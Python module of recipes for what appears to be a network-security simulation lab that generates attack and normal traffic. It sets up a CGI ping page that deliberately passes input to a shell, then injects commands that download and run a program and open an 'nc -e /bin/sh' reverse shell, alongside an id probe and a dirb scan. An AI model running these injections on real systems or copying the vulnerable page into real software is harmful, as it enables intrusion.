"""Command injection and web scans; and a crawler, and an API whose data looks like code."""

import json

from simulation.lab.network import Lab
from simulation.lab.recipe import attack, ordinary
from simulation.lab.recipes.shells import operate
from simulation.lab.services import BROWSER, cgi, named, web_server
from simulation.lab.stand_ins import GREETING, build_program

_WORDS = "/usr/share/dirb/wordlists/common.txt"
_JOBS = (
    {"name": "rotate logs", "schedule": "0 3 * * *", "run": "cd /var/log && gzip -f messages; ls -l | wc -l"},
    {
        "name": "report",
        "query": "SELECT room, avg(value) FROM readings WHERE day = '2024-05-01' GROUP BY room",
    },
    {"name": "merge", "query": "select id from sensors union select id from switches order by 1"},
    {"name": "greeting", "template": "Hello ${user.name}, it is {{ states('sensor.hall') }} degrees"},
    {"name": "note", "text": "Ask O'Brien or Sam -- the cat sleeps on the router; id tag is 7 & 8"},
)


def _diagnostics_page(lab: Lab) -> str:
    """A page that hands its parameter to a shell. Returns its address."""
    cgi(lab.device, "ping.cgi", 'echo "Content-Type: text/plain"; echo; sh -c "ping -c 1 $value" 2>&1')
    web_server(lab.device)
    return f"http://{lab.device.ip}/cgi-bin/ping.cgi"


def _site(lab: Lab, pages: list[str], links: list[str]) -> None:
    body = "".join(f'<a href="{link}.html">{link}</a>\n' for link in links)
    lab.device.write("/www/index.html", f"<html><body>{body}</body></html>")
    for page in pages:
        lab.device.write(f"/www/{page}.html", f"<html><body><h1>{page}</h1></body></html>")
    web_server(lab.device)


@attack("exploit")
def injection_story(lab: Lab) -> None:
    """A command injected into a form fetches a program and runs it, and then a shell calls back."""
    page, name, port = _diagnostics_page(lab), build_program(lab, lab.stranger), lab.port()
    web_server(lab.stranger)
    terminal = lab.stranger.serve(f"nc -l -p {port}", port)
    fetch = f"cd /tmp;wget http://{lab.stranger.ip}/{name};chmod 777 {name};./{name}"
    lab.stranger.run(f"curl -s --data-urlencode 'host=127.0.0.1;{fetch}' {page}", GREETING)
    lab.pause(3)
    lab.stranger.start(
        f"curl -s --data-urlencode 'host=127.0.0.1;nc -e /bin/sh {lab.stranger.ip} {port}' {page}"
    )
    operate(lab, terminal)


@attack("exploit", by="intruder")
def injection_probe(lab: Lab) -> None:
    """One request injects a command into a query, and gets its output."""
    page, injected = _diagnostics_page(lab), lab.chance.choice([";id", "|id", "&&id"])
    lab.intruder.run(f"curl -s --get --data-urlencode 'host=127.0.0.1{injected}' {page}", "uid=")


@attack("web_scan")
def dirb_scan(lab: Lab) -> None:
    """dirb tries a few hundred common paths."""
    _site(lab, ["status"], ["status"])
    words = lab.chance.sample(lab.stranger.run(f"grep -x '[[:alnum:]._-]*' {_WORDS}").split(), 300)
    lab.stranger.write("/tmp/words", "\n".join(words))
    lab.stranger.run(
        f"dirb http://{lab.device.ip}/ /tmp/words -S -r -z {lab.chance.randint(5, 50)}", "DOWNLOADED"
    )


@ordinary
def diagnostics_form(lab: Lab) -> None:
    """The owner uses the device's ping page as it is meant."""
    page = _diagnostics_page(lab)
    for target in (lab.router.ip, lab.cloud.ip):
        lab.laptop.run(f"{BROWSER} -d 'action=ping&id=1&host={target}' {page}", "1 received")
        lab.pause(3)


@ordinary
def site_mirror(lab: Lab) -> None:
    """wget mirrors a site of sixty pages, where a few links are dead."""
    pages = [lab.word() for _ in range(60)]
    _site(lab, pages[6:], sorted(pages))
    lab.laptop.run(f"wget -r -P /tmp http://{lab.device.ip}/", "Downloaded", check=False)


@ordinary
def api_with_code(lab: Lab) -> None:
    """The owner saves jobs to a named service, as JSON with shell, SQL and template text, and reads them."""
    cgi(lab.cloud, "jobs", 'echo "Content-Type: application/json"; echo; echo "$form"')
    web_server(lab.cloud)
    url = f"http://{named(lab, lab.cloud, 'api')}/cgi-bin/jobs"
    for job in _JOBS:
        lab.laptop.write("/tmp/job", json.dumps(job))
        lab.laptop.run(f"curl -sf --json @/tmp/job {url}", job["name"])
        lab.pause()
